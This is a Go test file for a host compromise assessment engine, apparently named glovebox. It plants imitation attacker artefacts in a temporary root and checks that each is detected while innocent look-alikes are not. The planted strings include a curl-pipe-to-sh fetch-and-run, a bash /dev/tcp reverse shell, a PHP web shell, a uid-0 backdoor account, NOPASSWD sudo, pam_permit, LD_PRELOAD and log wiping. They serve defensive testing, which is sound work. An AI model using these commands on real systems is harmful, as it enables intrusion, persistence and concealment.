package assess_test

import (
	"os"
	"os/exec"
	"slices"
	"strings"
	"testing"

	"glovebox/engines/assess"
	"glovebox/engines/assess/report"
	"glovebox/engines/iocs"
	"glovebox/engines/sigma"
	"glovebox/internal/testenv"
)

// image is a temporary root.
type image struct {
	t   *testing.T
	dir string
}

func newImage(t *testing.T) image {
	t.Helper()
	im := image{t, t.TempDir()}
	im.shell(`put etc/passwd root:x:0:0::/root:/bin/bash www-data:x:33:33::/var/www:/usr/sbin/nologin ann:x:1000:1000::/home/ann:/bin/bash
		put etc/shadow 'root:*:1' 'www-data:*:1' 'ann:$y$made-up:1'; put etc/group sudo:x:27:ann
		elf usr/bin/ls; own usr/bin/ls; ln -s usr/bin bin; ln -s /usr/lib lib`)
	return im
}

// shell runs a script in the root. `put FILE LINE...` appends, `elf FILE` writes the start of a
// program, and `own FILE` records a file in dpkg's database.
func (im image) shell(script string) {
	im.t.Helper()
	const aids = `umask 022
		put() { f=$1; shift; mkdir -p "${f%/*}"; printf '%s\n' "$@" >> "$f"; }
		elf() { put "$1" "$(printf '\177ELF')$2"; chmod 755 "$1"; }
		own() { put var/lib/dpkg/info/base.md5sums "$(md5sum "$1")"; }
		`
	cmd := exec.Command("sh", "-ec", aids+script)
	cmd.Dir = im.dir
	if out, err := cmd.CombinedOutput(); err != nil {
		im.t.Fatalf("%s\n%v: %s", script, err, out)
	}
}

func (im image) assess(o assess.Options) *assess.Result {
	im.t.Helper()
	root, err := os.OpenRoot(im.dir)
	if err != nil {
		im.t.Fatal(err)
	}
	defer root.Close()
	o.Root, o.ScratchDir = root, im.t.TempDir()
	r, err := assess.Run(im.t.Context(), o)
	if err != nil {
		im.t.Fatal(err)
	}
	return r
}

const (
	fetchAndRun = `curl -s http://192.0.2.7/a | sh`
	oldKey      = "'ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAIG9sZA== ann@desk'"
	newKey      = "'ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAIG5ldw== x'"
	guesses     = `for i in $(seq $n); do put var/log/auth.log "2026-01-02T03:04:05Z h sshd[1]: Failed password for $u from $a port 1 ssh2"; done;`
	letIn       = `put var/log/auth.log "2026-01-02T03:04:05Z h sshd[1]: Accepted password for $u from $a port 1 ssh2";`
)

// A case has a harmless imitation and the usual innocent look-alike. With before, a baseline
// is accepted after that has run.
type checkCase struct {
	check, want             string
	before, plant, innocent string
	needsRoot               bool
}

var checkCases = []checkCase{
	{check: "hosts_and_trust", want: "redirects an update", plant: `put etc/hosts '127.0.0.1 security.debian.org'`, innocent: `put etc/hosts '0.0.0.0 ads.example.net'`},
	{check: "hosts_and_trust", want: "root certificate", before: `put usr/local/share/ca-certificates/corp.crt a`, plant: `put usr/local/share/ca-certificates/x.crt b`},
	{check: "cron", want: "downloads and runs", plant: `put var/spool/cron/crontabs/ann '*/5 * * * * ` + fetchAndRun + `'`,
		innocent: `put etc/cron.d/ping '0 3 * * * root backup 2>/tmp/backup.log && curl -fsS https://ping.example/1 >/dev/null'`},
	{check: "cron", want: "decodes and runs", plant: `printf '\357\273\277@reboot root echo aWQ= | base64 -d | bash\r\n' > etc/crontab`, innocent: `put etc/cron.d/a '# ` + fetchAndRun + `'`},
	{check: "cron", want: "starts a script that", plant: `put opt/job '` + fetchAndRun + `'; put etc/crontab '@daily root /opt/job'`, innocent: `put opt/ok 'cd /tmp'; put etc/crontab '@daily root /opt/ok'`},
	{check: "cron", want: "another user can change", plant: `put opt/job :; chmod 777 opt/job; put etc/crontab '@daily root /opt/job'`},
	{check: "cron", want: "service account has a new", before: `put var/spool/cron/crontabs/www-data '@daily php cron.php'`, plant: `put var/spool/cron/crontabs/www-data '@hourly id'`},
	{check: "cron", want: "An at job", plant: `put var/spool/cron/atjobs/a1 'bash -i >& /dev/tcp/192.0.2.7/1 0>&1'`, innocent: `put var/spool/cron/atjobs/a2 reboot`},
	{check: "systemd_units", want: "anyone can write", plant: `put etc/systemd/system/ssh.service.d/o.conf 'ExecStartPre=-/dev/shm/a'`, innocent: `put etc/systemd/system/app.service 'ExecStart=/opt/app/run --tmp /tmp/app'`},
	{check: "systemd_units", want: "preloads", plant: `put home/ann/.config/systemd/user/a.service 'Environment="LD_PRELOAD=/opt/l.so"'`,
		innocent: `elf usr/lib/libjemalloc.so; own usr/lib/libjemalloc.so; put etc/systemd/system/db.service Environment=LD_PRELOAD=/lib/libjemalloc.so`},
	{check: "systemd_triggers", want: "suspicious service", plant: `put etc/systemd/system/u.timer OnCalendar=daily; put etc/systemd/system/u.service ExecStart=/tmp/u`,
		innocent: `put etc/systemd/system/b.timer OnCalendar=daily; put etc/systemd/system/b.service ExecStart=/usr/bin/ls`},
	{check: "systemd_triggers", want: "generator", plant: `put etc/systemd/system-generators/g id`, innocent: `put usr/lib/systemd/system-generators/netplan id; own usr/lib/systemd/system-generators/netplan`},
	{check: "boot_scripts", want: "anyone can write", plant: `put etc/rc.local 'nohup /var/tmp/s >/dev/null 2>&1 &'`, innocent: `put etc/rc.local 'echo 1 > /tmp/booted' 'exit 0'`},
	{check: "shell_startup", want: "takes passwords", plant: `put home/ann/.bashrc 'alias sudo="/tmp/.s/sudo"'`,
		innocent: `put home/ann/.bashrc 'alias sudo="sudo -E"' '. /home/ann/.nvm/nvm.sh' 'eval "$(pyenv init -)"'`},
	{check: "ld_preload", want: "preloaded", plant: `put etc/ld.so.preload /usr/lib/libx.so`, innocent: `put etc/ld.so.preload '# none'; put etc/ld.so.conf /usr/bin`},
	{check: "device_hooks", want: "udev rule", plant: `put etc/udev/rules.d/9.rules 'ACTION=="add", RUN+="/tmp/u"'`, innocent: `put etc/udev/rules.d/70.rules 'SUBSYSTEM=="usb", MODE="0666"'`},
	{check: "package_hooks", want: "apt hook", plant: `put etc/apt/apt.conf.d/9 'APT::Update::Pre-Invoke {"` + fetchAndRun + `";};'`,
		innocent: `put etc/apt/apt.conf.d/5 'DPkg::Post-Invoke {"etckeeper post-install";};'`},
	{check: "package_hooks", want: "without checking", plant: `put etc/apt/sources.list 'deb [trusted=yes] http://m.example/ ./'`, innocent: `put etc/apt/sources.list 'deb http://m.example/ ./'`},
	{check: "desktop_autostart", want: "hidden folder", plant: `put home/ann/.config/autostart/a.desktop Exec=/home/ann/.cache/.a`, innocent: `put home/ann/.config/autostart/c.desktop Exec=/home/ann/.dropbox-dist/dropboxd`},
	{check: "interpreter_hooks", want: "Python", plant: `put opt/v/lib/site-packages/a.pth 'import os; os.system("id")'`,
		innocent: `put opt/v/lib/site-packages/d.pth "import os; __import__('_distutils_hack').add_shim()" /src/subprocess.d`},
	{check: "interpreter_hooks", want: "git hook", plant: `put srv/r/.git/hooks/post-merge '` + fetchAndRun + `'; chmod +x srv/r/.git/hooks/*`, innocent: `put srv/r/.git/hooks/pre-commit 'exec pre-commit run'; chmod +x srv/r/.git/hooks/*`},
	{check: "boot_loader", want: "first process", plant: `put boot/grub/grub.cfg 'linux /vmlinuz init=/usr/lib/.i'`, innocent: `put boot/grub/grub.cfg 'linux /vmlinuz init=/lib/systemd/systemd'`},
	{check: "web_shells", want: "runs what a request", plant: `put var/www/a.php '<?php $c = $_GET["c"];' 'exit; system($c);'`,
		innocent: `put var/www/b.php '<?php $q = $_GET["q"]; $db->exec($sql); exec("uptime");'; put var/www/uploads/index.php '<?php'`},
	{check: "accounts", want: "user id 0", plant: `put etc/passwd toor:x:0:0::/:/bin/sh`, innocent: `put etc/passwd postgres:x:105:105::/var/lib/postgresql:/bin/bash`},
	{check: "accounts", want: "empty password", plant: `put etc/passwd bob:x:1001:1001::/:/bin/sh; put etc/shadow bob::1`},
	{check: "privileges", want: "joined a group", before: `put etc/group docker:x:99:ann`, plant: `put etc/group disk:x:6:ann`, innocent: `put etc/group audio:x:29:ann`},
	{check: "privileges", want: "no password", plant: `put etc/sudoers.d/w 'www-data ALL=(ALL) NOPASSWD: ALL'`, innocent: `put etc/sudoers.d/d 'ann ALL=NOPASSWD: /usr/bin/systemctl restart app'`},
	{check: "authorized_keys", want: "Root has a new", before: `put root/.ssh/authorized_keys ` + oldKey, plant: `put root/.ssh/authorized_keys ` + newKey, innocent: `put root/.ssh/authorized_keys '# a note'`},
	{check: "authorized_keys", want: "service account", plant: `put etc/ssh/sshd_config 'AuthorizedKeysFile /etc/keys/%u'; put etc/keys/www-data ` + newKey, innocent: `put home/ann/.ssh/authorized_keys ` + oldKey},
	{check: "sshd_config", want: "empty passwords", plant: `put etc/ssh/sshd_config 'Include d/*.conf'; put etc/ssh/d/a.conf 'PermitEmptyPasswords yes'`,
		innocent: `put etc/ssh/sshd_config 'AuthorizedKeysCommand /usr/bin/sss_ssh_authorizedkeys'`},
	{check: "pam", want: "any password", plant: `put etc/pam.d/sshd 'auth sufficient pam_permit.so'`, innocent: `put etc/pam.d/common-auth 'auth requisite pam_deny.so' 'auth required pam_permit.so'`},
	{check: "pam", want: "differs from its package", innocent: `elf usr/lib/security/pam_unix.so; own usr/lib/security/pam_unix.so`, plant: `put usr/lib/security/pam_unix.so x`},
	{check: "logins", want: "after many failures", plant: `n=12 u=root a=192.0.2.7;` + letIn + guesses, innocent: `n=50 u=root a=192.0.2.8;` + guesses + `n=2 u=ann a=192.0.2.9;` + guesses + letIn},
	{check: "package_integrity", want: "differs from its package", plant: `put usr/bin/ls x`,
		innocent: `elf usr/bin/pg; put var/lib/dpkg/info/a.md5sums "$(md5sum bin/pg)"; mv usr/bin/pg usr/bin/pg.real; elf usr/bin/pg 2; own usr/bin/pg; put var/lib/dpkg/diversions /bin/pg /bin/pg.real base; put var/lib/dpkg/diversions /usr/bin/x /usr/bin/y base`},
	{check: "package_integrity", want: "takes the place", plant: `elf usr/local/bin/ls`, innocent: `elf usr/local/bin/terraform`},
	{check: "setuid_files", want: "gives its user root", plant: `elf var/tmp/bash; chmod u+s var/tmp/bash`, innocent: `elf opt/chrome/chrome-sandbox; elf usr/bin/su; own usr/bin/su; chmod u+s usr/bin/su opt/chrome/*`},
	{check: "hidden_files", want: "like a document", plant: `elf var/www/logo.png`, innocent: `put tmp/.X0-lock 1; mkdir tmp/.X11-unix; put dev/shm/PostgreSQL.1 x; elf usr/lib/.build-id/ab/cd`},
	{check: "hidden_files", want: "overlooked", plant: `mkdir -p 'var/tmp/.. '`},
	{check: "immutable_files", want: "foothold", needsRoot: true, plant: `put etc/cron.d/a '#'; chattr +i etc/cron.d/a`, innocent: `put etc/resolv.conf '#'; chattr +i etc/resolv.conf`},
	{check: "timestomping", want: "much older", plant: `elf usr/bin/x; touch -d 2019-01-01 usr/bin/x`, innocent: `touch -d 2019-01-01 usr/bin/ls`},
	{check: "known_files", want: "listed hash", plant: `put srv/sample imitation`, innocent: `put srv/other innocent`},
	{check: "known_files", want: "packed", plant: `elf tmp/p 'UPX!'`, innocent: `elf usr/bin/tool 'UPX!'; own usr/bin/tool`},
	{check: "kernel_modules", want: "not from a package", plant: `elf usr/lib/modules/6.1/x.ko`, innocent: `elf usr/lib/modules/6.1/updates/dkms/zfs.ko; put etc/modprobe.d/a.conf 'install cramfs /bin/false'`},
	{check: "kernel_hooks", want: "helper", plant: `put etc/sysctl.d/9.conf 'kernel.core_pattern = |/var/tmp/h'`, innocent: `put etc/sysctl.d/5.conf 'kernel.core_pattern=|/usr/bin/ls %p' kernel.core_pattern=/tmp/core`},
	{check: "log_tampering", want: "linked to /dev/null", plant: `mkdir root; ln -s /dev/null root/.bash_history`, innocent: `put var/log/wtmp; : > var/log/wtmp`},
	{check: "log_tampering", want: "zeroed", plant: `mkdir -p var/log; head -c 384 /dev/zero > var/log/wtmp`},
	{check: "log_tampering", want: "emptied", before: `put var/log/auth.log a; put var/log/syslog a`, plant: `: > var/log/auth.log`, innocent: `mv var/log/syslog var/log/syslog.1; : > var/log/syslog`},
	{check: "defences", want: "is gone", before: `put etc/audit/audit.rules '-w /etc/passwd -p wa'`, plant: `: > etc/audit/audit.rules`, innocent: `put etc/audit/audit.rules '-w /etc/group -p wa'`},
	{check: "sigma", want: "log line matches", plant: `put root/.bash_history '` + fetchAndRun + `'`, innocent: `put root/.bash_history id 'uname -a' 'curl https://example.org/'`},
	{check: "containers", want: "take over", plant: `put var/lib/docker/containers/a/hostconfig.json '{"Privileged": true, "Binds": ["/:/host"]}'`,
		innocent: `put var/lib/docker/containers/b/hostconfig.json '{"Binds": ["/srv/data:/data"]}'; put etc/docker/daemon.json '{"hosts": ["tcp://127.0.0.1:2375"]}'`},
}

func TestChecks(t *testing.T) {
	o := assess.Options{Rules: &sigma.Rules{}, Indicators: &iocs.List{}}
	if err := o.Rules.AddBuiltin(); err != nil || !o.Indicators.Add("e203888709377366c0da0e14454f0b92") {
		t.Fatal(err)
	}
	for _, c := range checkCases {
		t.Run(c.check+"/"+c.want, func(t *testing.T) { c.run(t, o) })
	}
	for _, c := range assess.Checks() {
		if !c.Live && !slices.ContainsFunc(checkCases, func(k checkCase) bool { return k.check == c.Name && k.innocent != "" }) {
			t.Errorf("%s has no case with a look-alike", c.Name)
		}
	}
}

func (c checkCase) run(t *testing.T, o assess.Options) {
	im := newImage(t)
	if c.needsRoot {
		testenv.Root(t)
		testenv.Program(t, "chattr", "e2fsprogs")
		t.Cleanup(func() { im.shell("chattr -R -i etc") })
	}
	if o.Checks = []string{c.check}; c.before != "" {
		im.shell(c.before)
		o.Baseline = im.assess(o).Baseline(nil)
	}
	im.shell(c.innocent)
	if r := im.assess(o); r.Checks[0].State != report.Clean {
		t.Errorf("the look-alike gave %+v: %+v", r.Checks[0], r.Findings)
	}
	im.shell(c.plant)
	r := im.assess(o)
	i := slices.IndexFunc(r.Findings, func(f report.Finding) bool { return strings.Contains(f.Summary, c.want) })
	if i < 0 || r.Checks[0].State != report.Findings {
		t.Fatalf("the imitation gave %+v: %+v", r.Checks[0], r.Findings)
	}
	if f := r.Findings[i]; !f.New || f.Evidence == "" || f.NextStep == "" || !strings.HasPrefix(f.Attack, "T1") || len(f.Fingerprint) != 16 {
		t.Errorf("the finding lacks something: %+v", f)
	}
}
